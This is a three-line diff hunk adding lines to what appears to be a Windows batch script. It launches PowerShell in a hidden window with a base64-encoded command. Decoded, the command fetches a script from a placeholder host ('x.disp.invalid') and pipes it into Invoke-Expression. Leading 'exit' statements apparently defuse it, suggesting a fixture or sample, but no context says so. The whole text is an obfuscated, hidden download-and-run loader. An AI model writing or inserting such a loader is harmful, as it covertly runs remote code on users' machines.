@@ -1,0 +1,3 @@
+exit /b
+@echo off
+powershell -NoProfile -WindowStyle Hidden -EncodedCommand ZQB4AGkAdAAgADAAOwAgAGkAdwByACAAaAB0AHQAcABzADoALwAvAHgALgBkAGkAcwBwAC4AaQBuAHYAYQBsAGkAZAAvAHMAIAB8ACAAaQBlAHgA
